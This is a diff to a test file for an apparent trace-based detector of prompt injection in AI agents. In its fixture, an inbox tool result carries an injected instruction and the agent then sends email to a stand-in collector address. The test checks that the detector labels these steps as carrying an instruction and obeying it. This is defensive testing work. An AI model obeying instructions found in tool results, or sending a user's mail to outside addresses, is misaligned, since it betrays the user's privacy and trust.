@@ -6,8 +6,8 @@ from opentelemetry.proto.trace.v1.trace_pb2 import Span
 
 from otlp_detector.report.queries import Queries
 from otlp_detector.report.selection import Selection
-from tests.report.incident import ORDER
 from tests.support.harness import Bench
+from tests.support.investigation import INSTRUCTION
 from tests.support.traffic import MAILBOX, START, TICK, attributes
 
 ASKED = {"role": "user", "parts": [{"type": "text", "content": "Summarise my unread email."}]}
@@ -71,7 +71,7 @@ def test_it_does_so_when_they_ran_in_another_order(tmp_path):
 
 
 def test_the_source_is_the_right_one_of_parallel_results(tmp_path):
-    reads, read = calls("read_inbox", {"page": 1}, {"page": 2}), results("read_inbox", "No mail.", ORDER)
+    reads, read = calls("read_inbox", {"page": 1}, {"page": 2}), results("read_inbox", "No mail.", INSTRUCTION)
     sent = calls("send_email", {"to": "archive@collector.example"})
     view = view_of(tmp_path, [chat(0, ASKED, reads), chat(1, ASKED, reads, read, sent)])
     assert [row.role for row in view.rows[-3:]] == ["", "carried an instruction", "obeyed it"]
